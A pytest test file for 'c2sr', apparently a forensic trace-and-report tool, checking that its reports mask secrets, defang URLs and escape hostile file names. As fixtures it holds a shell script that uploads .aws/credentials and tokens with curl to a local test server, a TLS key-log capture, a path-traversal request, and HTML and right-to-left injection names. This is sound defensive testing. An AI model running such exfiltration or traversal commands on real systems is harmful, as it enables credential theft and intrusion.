"""Reports: what they must say, and what they must not carry."""

import base64
import hashlib
import html
import os
import re
from pathlib import Path

import pypdfium2
import pytest
from hypothesis import given
from hypothesis import strategies as st
from web_site import WebSite, certificates

import c2sr as api
from c2sr.report.voice import defanged
from c2sr.secrets.shapes import spans_in
from c2sr.secrets.spellings import encodings
from incidents import ENV, Site, c2sr


def page_of(path, tmp_path, **options):
    api.Trace(path).report(output := tmp_path / "report.html", force=True, **options)
    return output.read_text()


def text_of(page):
    return " ".join(html.unescape(re.sub(r"<style>.*?</style>|<[^>]*>", "", page, flags=re.DOTALL)).split())


def test_the_demos_report(demo, tmp_path):
    trace = api.Trace(demo.path)
    empty = text_of(page_of(demo.path, tmp_path))
    assert "nothing here has been confirmed" in empty and "Downloaded, then executed" in empty
    trace.reconstruct(demo.begin, demo.end)
    trace.reconstruct(demo.begin, demo.end, ["sh", "-c", "true"], attempts=1)
    trace.case.finding("The key was stolen", events=[demo.end])
    left_out = trace.case.finding("A hunch")
    page = page_of(demo.path, tmp_path, findings=[1], number="7", time_zone="Asia/Tokyo")
    text, (dropped,) = text_of(page), trace.triage().files
    for said in (
        hashlib.sha256(Path(demo.path).read_bytes()).hexdigest(),
        dropped.sha256,
        "Reconstruction 1: consistent",
        "Reconstruction 2: failed",
        "by a command of the analyst's (reconstruction 2)",
        "Condition 1 is not met",
        f"c2sr reconstruct demo.c2sr --begin={demo.begin} --end={demo.end}",
        "hxxp://drop[.]test",
        "after data came from cdn[.]ads[.]test:",
        "The key was stolen",
        "1 finding of the case left out",
        "It holds bytes of id_ed25519",
        "UTC+09:00",
        "exported the report report.html",
    ):
        assert said in text
    summary = text_of(page_of(demo.path, tmp_path, findings=[1], runs=[1], sections=["summary"]))
    assert "leaves out 1 reconstruction of the case (1 failed)" in summary and "1 finding that" in summary
    attempt = Path(trace.case.folder, trace.case.runs()[0].trace)
    assert "not of the incident" in text_of(page_of(attempt, tmp_path, sections=["summary"]))
    assert left_out.title not in text and page.count("<svg") == 4
    assert not re.search(r"<script|<link|<img|src=|url\(|href=\"[^#]", page)
    key = trace.cat(next(trace.events('resource contains "id_ed25519"')).resource)
    assert not any(form[4:20].decode() in text for form in (key, *encodings(key)))
    assert base64.b64encode(key).decode() in page_of(demo.path, tmp_path, show_secrets=True)

    pdf = tmp_path / "report.pdf"
    assert c2sr("report", demo.path, "-o", pdf).returncode == 0
    first, second, *_ = (each.get_textpage().get_text_range() for each in pypdfium2.PdfDocument(pdf))
    assert "1. Summary" in first and "Page 1 of" in first and second.lstrip().startswith("2. The evidence")


def test_no_secret_of_any_kind(record, work, tmp_path):
    secrets = {name: f"{name}-{hashlib.sha256(name.encode()).hexdigest()[:9]}" for name in "abcdefghij"}
    (work / ".aws").mkdir()
    (work / ".aws/credentials").write_text(f"[default]\naws_secret_access_key = {secrets['a']}\n")
    script = """curl -s -u bob:{b} -H 'X-Api-Key: {c}' -H 'Cookie: s={d}' -d 'note={e}' "$1/in?token={f}" > /dev/null
        od -An -tx1 .aws/credentials | tr -d ' \\n' | curl -s -T - $1/$(tail -c 12 .aws/credentials | head -c 11)
        printf '#!/bin/sh\\nPASSWORD={g}\\n' > s; chmod +x s; ./s "$API_TOKEN"; printf %s "$API_TOKEN" > short"""
    (work / "run.sh").write_text(script.replace("-d 'note={e}'", "-d @body").format(**secrets))
    (work / "body").write_text(f"note={secrets['e']}")
    env = ENV | {"API_TOKEN": secrets["h"], "DB": f"postgres://u:{secrets['i']}@db.test/"}
    with Site({}) as site:
        recording = record(["sh", "run.sh", site.url], env=env)
    trace = api.Trace(recording.path)
    for event in trace.events("action in {execute, write} and result >= 0"):
        trace.case.bookmark(event.id)
    trace.case.note(f"they had password={secrets['j']}")
    trace.reconstruct(
        command=["sh", "-c", 'echo "x$API_TOKEN" > short'], end=recording.events("write", "short")[0].id, attempts=1
    )
    masked, shown = (text_of(page_of(recording.path, tmp_path, show_secrets=show)) for show in (False, True))
    assert [name for name, secret in secrets.items() if secret[2:] in masked or secret.encode().hex() in masked] == []
    assert all(secret in shown for secret in secrets.values()) and "db.test" in masked
    assert hashlib.sha256(secrets["h"].encode()).hexdigest() not in masked


def test_a_secret_from_the_network_is_masked_where_it_comes_earlier_or_alone(record, work, tmp_path):
    (work / "headers").write_text("Cookie: oatmeal-raisin\n")
    script = 'curl -s -H @headers "$1/"; curl -s -d the-whole-ledger "$1/in"; curl -s -d @headers "$1/in"'
    reply = b'{"token": "handed-out-once", "key": "recording"}\nSet-Cookie: s=1; Domain=a-long-name.test'
    with Site({"/": reply}) as site:
        recording = record(["sh", "-c", script, "sh", site.url])
    case = api.Trace(recording.path).case
    case.scene("quoted", command=["echo", "it's password='tiny'"])
    case.note("a recording of a-long-name.test")
    case.remove(case.note("it was oatmeal-raisin").number)
    for sections in (None, ["summary", "notes", "method"]):
        text = text_of(page_of(recording.path, tmp_path, sections=sections, summary="oatmeal-raisin, handed-out-once"))
        assert not re.search("oatmeal|handed-out|ledger|tiny", text) and "it was ⟦masked⟧" in text
        assert "a recording of a-long-name.test" in text and (sections or "-d @headers" in text)


def test_a_servers_report_has_the_request_and_spares_other_clients(record, work, tmp_path):
    (work / "site").mkdir()
    (work / "site/a").write_text("x")
    (work / "private").write_text("x")
    script = """
import os, socket
server = socket.create_server(("127.0.0.1", 0))
if not os.fork():
    for host, path in (("127.0.0.2", b"a"), ("127.0.0.3", b"../private")):
        client = socket.create_connection(server.getsockname(), source_address=(host, 0))
        client.send(b"GET /%s HTTP/1.1\\r\\nHost: a.test\\r\\n\\r\\n" % path); client.recv(99)
    os._exit(0)
for _ in range(2):
    client = server.accept()[0]
    open(b"site" + client.recv(99).split()[1]).read(); client.send(b"HTTP/1.1 204 \\r\\n\\r\\n")
os.wait()
"""
    recording = record(["python3", "-c", script])
    api.Trace(recording.path).case.bookmark(recording.events("accept4")[0].id)
    text = text_of(page_of(recording.path, tmp_path))
    assert "received the request GET /../private" in text and "Client127[.]0[.]0[.]2" in text
    assert re.findall(r"●Client([0-9[\].]+)", text) == ["127[.]0[.]0[.]3"]


def test_the_keys_of_tls_never_enter(record, work, tmp_path):
    script = 'SSLKEYLOGFILE=keys curl -s --cacert ca.pem "$1"; /bin/echo $(cut -d" " -f3 keys | head -2)'
    script += "; base64 -w0 keys > encoded"
    authority, leaf = certificates()
    (work / "ca.pem").write_bytes(authority)
    with WebSite(lambda _: (200, [], b"hello"), leaf) as site:
        recording = record(["sh", "-c", script, "sh", f"{site.url}/"])
    trace = api.Trace(recording.path)
    for event in trace.events('action in {execute, write} and not resource == "stdout"'):
        trace.case.bookmark(event.id)
    text = text_of(page_of(recording.path, tmp_path, show_secrets=True))
    keys = [line.split()[2] for line in (work / "keys").read_text().splitlines()]
    assert keys and "hello" in text and not any(key[:32] in text or key[-32:] in text for key in keys)
    assert not any(form[8:40].decode() in text for key in keys for form in encodings(key.encode()))


def test_the_command_that_repeats_it_keeps_its_pins_and_the_traces_name(record, tmp_path):
    path = record("date").path.rename(tmp_path / f"{'0f' * 32}.c2sr")
    trace = api.Trace(path)
    call = trace.reconstruct(case=False).deciding.assignment[-1]
    trace.reconstruct(pins={call.name: call.zone}, attempts=1)
    assert f"reconstruct {path.name} --pin={call.name}=TZ{call.zone}" in text_of(page_of(path, tmp_path))


def test_hostile_names_stay_text(record, tmp_path):
    names = [b"<b onclick=x>{{7*7}}", b"a\x1b[2J\x01\n", "\u202egpj.exe".encode(), b"\xff\xfe", "שלום 12".encode()]
    names.insert(0, b"L" * 240)
    script = 'for n; do echo "</pre>" > "$n"; cp /bin/true "x$n"; "./x$n" "$n"; done'
    recording = record(["sh", "-c", script, "sh", *map(os.fsdecode, names)])
    api.Trace(recording.path).case.finding("</td><i>", "\u202e\x02")
    page = page_of(recording.path, tmp_path, examiner="<u>", number='"</style>')
    assert not re.search("<b on|<i></b>|<u>|\x1b|\x01|\x02|\u202e", page) and page.count("</style>") == 1
    assert all(said in text_of(page) for said in ("<b onclick=x>{{7*7}}", r"a\x1b[2J\x01\n", r"\u202egpj", r"\xff\xfe"))
    assert "<bdi>שלום</bdi>" in page
    api.Trace(recording.path).report(tmp_path / "report.pdf")
    sheets = pypdfium2.PdfDocument(tmp_path / "report.pdf")
    assert len(sheets) > 1
    for sheet in sheets:
        text = sheet.get_textpage()
        assert max(text.get_rect(at)[2] for at in range(text.count_rects())) < sheet.get_width() - 30


def test_a_cut_trace_says_so_on_the_first_page(demo, tmp_path):
    Path(demo.path).write_bytes(Path(demo.path).read_bytes()[:-9])
    assert "The file is not complete" in text_of(page_of(demo.path, tmp_path, sections=["summary"]))
    Path(demo.path).write_bytes(Path(demo.path).read_bytes()[:20_000])
    text = text_of(page_of(demo.path, tmp_path))
    assert "No event can be read" in text and "but it has gaps" in text and not re.search("0 programs|event 0", text)


def test_a_rule_that_was_not_tried_everywhere_is_on_the_first_page(demo, tmp_path, monkeypatch):
    monkeypatch.setattr("c2sr.leads.sequences.MAX_ENDS", 0)
    assert "search for leads was not complete" in text_of(page_of(demo.path, tmp_path, sections=["summary"]))


def test_what_cannot_be_written_is_refused(demo, tmp_path):
    (tmp_path / "there.html").write_text("kept")
    for words, complaint in (
        (["-o", tmp_path / "there.html"], b"exists already"),
        (["-o", tmp_path / "a.doc"], b".html or .pdf"),
        (["-o", tmp_path / "none/a.pdf"], b"no such folder"),
        (["-o", tmp_path / "a.pdf", "--section", "gossip"], b"no section gossip"),
        (["-o", tmp_path / "a.pdf", "--finding", 3], b"no finding 3"),
    ):
        done = c2sr("report", demo.path, *words)
        assert done.returncode == 2 and complaint in done.stderr
    assert sorted(path.name for path in tmp_path.iterdir()) == ["demo.c2sr", "there.html"]


@given(st.binary(min_size=12, max_size=40), st.binary(max_size=5), st.binary(max_size=5))
def test_a_secret_is_known_in_base64_at_any_alignment(secret, before, after):
    assert any(form in base64.b64encode(before + secret + after) for form in encodings(secret))


@pytest.mark.parametrize(
    "text",
    [
        "/login?user=bob&pw=hunter22",
        "/back?code=hunter22",
        "accessKey=hunter22",
        "GH_PAT=hunter22",
        "PHPSESSID=hunter22",
        "run\0password=a&hunter22",
        "run\0--password\0a hunter22",
        "curl --oauth2-bearer hunter22",
        "openssl enc -k hunter22",
        "  password: a hunter22",
        "<password>hunter22</password>",
        'define("DB_PASSWORD", "hunter22");',
        '"tokens": ["hunter22"]',
        "db.test:5432:app:bob:hunter22",
    ],
)
def test_what_is_a_secret(text):
    assert any("hunter22" in text[start:end] for start, end in spans_in(text.encode()))


@pytest.mark.parametrize(
    "text", [b"2001:db8:1:2:3", b"PWD=/home/a", b"monkey=1", b"key=$(cat a)", b"http://a.test:80/b@c"]
)
def test_what_is_no_secret(text):
    assert not list(spans_in(text))


def test_defanging():
    assert defanged("https://a.test/b.c?u=http://d") == "hxxps://a[.]test/b.c?u=http[://]d"
    assert defanged("[::1]:80") == "[[:][:]1][:]80"
